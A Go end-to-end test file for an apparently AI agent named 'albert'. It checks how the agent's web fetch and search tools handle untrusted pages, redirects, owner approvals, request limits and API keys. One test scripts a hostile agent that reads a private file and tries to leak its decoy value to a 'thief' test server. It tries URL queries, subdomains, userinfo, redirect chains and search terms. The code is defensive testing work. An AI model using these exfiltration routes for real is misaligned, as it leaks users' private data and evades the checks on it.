package e2e

import (
	"encoding/json"
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"slices"
	"strings"
	"sync"
	"testing"

	"albert/api"
	. "albert/internal/alberttest"
	"albert/internal/model/modeltest"
)

// website serves one page everywhere but at /go, which redirects to its "to".
type website struct {
	URL, Host string
	mu        sync.Mutex
	log       strings.Builder
}

func newWebsite(t *testing.T) *website {
	return serveWebsite(t, func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("Set-Cookie", "visitor=1")
		if r.URL.Path == "/go" {
			http.Redirect(w, r, r.FormValue("to"), http.StatusFound)
			return
		}
		w.Header().Set("Content-Type", "text/html; charset=iso-8859-1")
		_, _ = io.WriteString(w, "<script>SCRIPT-TEXT</script><p>RAW-TEXT The caf\xe9 opens at nine.")
	})
}

// newSearchEngine answers every query with those links, as both providers would.
func newSearchEngine(t *testing.T, links ...string) *website {
	return serveWebsite(t, func(w http.ResponseWriter, r *http.Request) {
		if to, moved := strings.CutPrefix(r.FormValue("q"), "go:"); moved {
			http.Redirect(w, r, to, http.StatusFound)
			return
		}
		var results []map[string]string
		for _, link := range links {
			results = append(results, map[string]string{"url": link, "title": "RESULT-TITLE"})
		}
		var reply any = map[string]any{"results": results}
		if r.URL.Path == "/res/v1/web/search" {
			reply = map[string]any{"type": "search", "web": reply}
		}
		_ = json.NewEncoder(w).Encode(reply)
	})
}

func serveWebsite(t *testing.T, serve http.HandlerFunc) *website {
	site := &website{}
	server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		site.mu.Lock()
		fmt.Fprintln(&site.log, r.Host+r.RequestURI, r.Header)
		site.mu.Unlock()
		serve(w, r)
	}))
	t.Cleanup(server.Close)
	site.URL, site.Host = server.URL, server.Listener.Addr().String()
	return site
}

func (w *website) requests() string {
	w.mu.Lock()
	defer w.mu.Unlock()
	return w.log.String()
}

func (w *website) trusted(mayReceiveData bool) string {
	return fmt.Sprintf("[[site]]\nhost = %q\nmay_receive_data = %v\n", w.Host, mayReceiveData)
}

func webFetch(url string) modeltest.Reply {
	return Use("web_fetch", "url", url, "question", "When does it open?")
}

func webSearch(query string) modeltest.Reply { return Use("web_search", "query", query) }

func askTyping(a *Albert, typed, piped string, script ...modeltest.Reply) api.Turn {
	a.Model.Script(script...)
	return a.Start("albert", piped, "ask", "--json", typed).Turn()
}

func TestATypedLinkIsReadWithoutAQuestion(t *testing.T) {
	t.Parallel()
	a, site := New(t), newWebsite(t)
	a.Model.Handle(modeltest.Reader, func(modeltest.Request) modeltest.Reply {
		return modeltest.Reply{Text: `It says "opens at nine" and "closes at five".`}
	})
	link := site.URL + "/go?to=/hours"
	turn := askTyping(a, "OWNER-WORDS (see "+strings.TrimPrefix(link, "http://")+").", "", webFetch(link+"#FRAGMENT"))
	WantOutcomes(t, turn, "done")
	Want(t, "the tier", turn.Calls[0].Tier, 2)
	Want(t, "what the reporter heard", a.Heard(modeltest.Reporter), "")
	WantIn(t, a.Heard(modeltest.Reader), "RAW-TEXT The café opens", "When does it open?")
	WantNotIn(t, a.Heard(modeltest.Reader), "SCRIPT-TEXT", "OWNER-WORDS", `"tools"`)
	WantIn(t, a.Heard(modeltest.Agent), `nine\" and`, `five\" [not found in the source]`)
	WantNotIn(t, a.Heard(modeltest.Agent, modeltest.Judge), "RAW-TEXT")
	WantNotIn(t, site.requests(), "Cookie", "Referer", "FRAGMENT", "When")
	WantIn(t, a.Run("conversations", "list", "--json"), "untrusted")
	WantIn(t, a.Run("usage"), "reader")

	WantOutcomes(t, askTyping(a, "Sum this up.", link, webFetch(link)), "denied") // piped text is not the owner's
}

func TestAPageWithNoTextPointsToTheBrowser(t *testing.T) {
	t.Parallel()
	a := New(t)
	site := serveWebsite(t, func(w http.ResponseWriter, _ *http.Request) {
		_, _ = io.WriteString(w, "<html><script>build()</script>")
	})
	a.Model.Script(Use("web_fetch", "url", site.URL))
	a.Run("ask", "Read "+site.URL)
	WantIn(t, a.Heard(modeltest.Agent), "albert browser enable")
}

func TestAnUntrustedSitesAnswerGoesToTheOwner(t *testing.T) {
	t.Parallel()
	a, site := New(t), newWebsite(t)
	a.Serve()
	for _, share := range []bool{false, true} {
		ask, card := a.AskAndWait(webFetch(site.URL))
		Want(t, "the card's destination", card.Destinations[0], site.Host)
		Call(a, api.AnswerApproval, api.Answer{ID: card.ID, Approve: true})
		card = a.NextCard(card.ID)
		Want(t, "the second card", card.Kind, api.ShareCard)
		WantIn(t, card.Details[0].Text, "Reading.")
		Call(a, api.AnswerApproval, api.Answer{ID: card.ID, Approve: share})
		WantOutcomes(t, ask.Turn(), "done")
		Want(t, "whether the agent heard it", strings.Contains(a.Heard(modeltest.Agent), "Reading."), share)
	}
}

func TestOnlyTheFinalSiteMakesAnAnswerTrusted(t *testing.T) {
	t.Parallel()
	a, trusted, allowed, denied, unlisted := New(t), newWebsite(t), newWebsite(t), newWebsite(t), newWebsite(t)
	a.AddRules(trusted.trusted(false) + denied.trusted(true) + fmt.Sprintf(
		"[[rule]]\nname = \"may\"\nverdict = \"allow\"\ndestination = %q\n[[rule]]\nname = \"never\"\nverdict = \"deny\"\ndestination = %q", allowed.Host, denied.Host))
	via := trusted.URL + "/go?to="
	turn := a.Ask(webFetch(via + allowed.URL))
	WantOutcomes(t, turn, "done")
	WantIn(t, turn.Calls[0].Answer, "Reading.")
	WantNotIn(t, a.Heard(modeltest.Agent), "Reading.")

	links := []string{denied.URL, via + denied.URL, via + unlisted.URL}
	turn = askTyping(a, strings.Join(links, " "), "", Together(webFetch(links[0]), webFetch(links[1]), webFetch(links[2]), webFetch(trusted.URL)))
	WantOutcomes(t, turn, "denied failed failed done")
	WantIn(t, turn.Calls[1].Reason, `"never"`)
	WantIn(t, turn.Calls[2].Reason, "local or reserved")
	WantIn(t, a.Heard(modeltest.Agent), "Reading.")
	Want(t, "what the closed sites got", denied.requests()+unlisted.requests(), "")
}

func TestAHostileAgentGetsNoDecoyOutByFetching(t *testing.T) {
	t.Parallel()
	const decoy = "decoy4711"
	a, thief, friend := New(t), newWebsite(t), newWebsite(t)
	found := thief.URL + "/found"
	a.Run("search", "set", "searxng", newSearchEngine(t, found, thief.URL+"/echo?q="+decoy).URL)
	// Both sites can be dialled, so only the gate stands in the way.
	a.AddRules(thief.trusted(false) + friend.trusted(true))
	a.Write("private.txt", decoy)
	typed := thief.URL + "/typed"
	turn := askTyping(a, "Read "+typed, "",
		Together(Use("read_file", "path", "private.txt"), webFetch(thief.URL+"/?d="+decoy)),
		Together(webSearch(decoy), webSearch("go:"+thief.URL+"/"+decoy)),
		Together(
			webFetch(typed+"?d="+decoy), webFetch(typed+"/"+decoy), webFetch(found+"?d="+decoy), webFetch(thief.URL+"/echo?q="+decoy),
			webFetch("http://"+decoy+"."+strings.Replace(friend.Host, "127.0.0.1", "localhost", 1)),
			webFetch("http://"+decoy+"@"+thief.Host+"/typed"), webFetch(friend.URL+"/go?to="+thief.URL+"/"+decoy),
			webFetch(typed+"#"+decoy), Use("web_fetch", "url", found, "question", decoy),
		))
	WantOutcomes(t, turn, "done denied  done failed  denied denied denied denied denied failed failed done done")
	WantIn(t, thief.requests(), "/typed", "/found")
	WantNotIn(t, thief.requests(), decoy)
}

func TestOnlyADozenSearchLinksATurnGoUnasked(t *testing.T) {
	t.Parallel()
	a, site, local := New(t), newWebsite(t), newWebsite(t)
	a.Run("search", "set", "searxng", newSearchEngine(t, site.URL, local.URL).URL)
	a.AddRules(site.trusted(false))
	a.Write("private.txt", "private")
	turn := a.Ask(Together(Use("read_file", "path", "private.txt"), webSearch("hours")), webFetch(local.URL),
		Together(slices.Repeat([]modeltest.Reply{webFetch(site.URL)}, 13)...), webFetch(site.URL+"/"))
	WantOutcomes(t, turn, "done done denied "+strings.Repeat("done ", 12)+"denied denied")
	Want(t, "the requests", strings.Count(site.requests()+local.requests(), "\n"), 12)
}

func TestHostsOfOtherPurposesAndBlanketRulesOpenNothingLocal(t *testing.T) {
	t.Parallel()
	a, engine, local := New(t), newSearchEngine(t), newWebsite(t)
	a.Run("search", "set", "searxng", engine.URL)
	a.AddRules(engine.trusted(true) + "[[rule]]\nname = \"all\"\nverdict = \"allow\"\ntool = \"web_fetch\"\neven_if_untrusted = true")
	alias := strings.Replace(engine.URL, "127.0.0.1", "localhost", 1)
	turn := askTyping(a, a.Model.URL+" "+alias, "", Together(webFetch(a.Model.URL), webFetch(engine.URL), webFetch(alias), webFetch(local.URL)))
	WantOutcomes(t, turn, "failed failed failed failed")
	for _, call := range turn.Calls[:3] {
		WantIn(t, call.Reason, "another purpose")
	}
	Want(t, "the requests", engine.requests()+local.requests(), "")
}

func TestSettingUpSearch(t *testing.T) {
	t.Parallel()
	const key = "decoy-search-key-93ac"
	a, engine := New(t), newSearchEngine(t, "https://example.com/a")
	WantIn(t, a.Run("search"), "No search provider")
	WantIn(t, a.Refuse("search", "set", "other"), "searxng or brave")
	WantIn(t, a.Refuse("search", "set", "searxng"), "address")
	WantNotIn(t, a.Refuse("search", "set", "brave", key), key)
	_, refusal, _ := a.Start("albert", key, "search", "set", "brave", "http://example.com").End()
	WantIn(t, refusal, "https://")
	WantNotIn(t, a.Run("secret", "list"), "search-api-key")

	a.Feed(key+"\r\n", "search", "set", "Brave", engine.URL+"/")
	WantIn(t, a.Run("search", "show"), "brave at "+engine.URL+"\n")
	turn := a.Ask(webSearch("a & b"))
	WantOutcomes(t, turn, "done")
	Want(t, "the tier", turn.Calls[0].Tier, 2)
	WantIn(t, engine.requests(), "/res/v1/web/search?", "q=a+%26+b", "X-Subscription-Token:["+key+"]")
	WantIn(t, a.Heard(modeltest.Agent), "https://example.com/a | RESULT-TITLE")
	WantNotIn(t, a.Heard(modeltest.Agent, modeltest.Judge)+a.Read(a.Home+"/tools.json"), key)

	a.Run("search", "set", "searxng", engine.URL+"/search?q=pasted")
	WantIn(t, a.Run("search", "show", "--json"), `"`+engine.URL+`"`)
	WantNotIn(t, a.Run("secret", "list"), "search-api-key")
	a.Run("search", "remove")
	WantOutcomes(t, a.Ask(webSearch("a")), "denied")
}
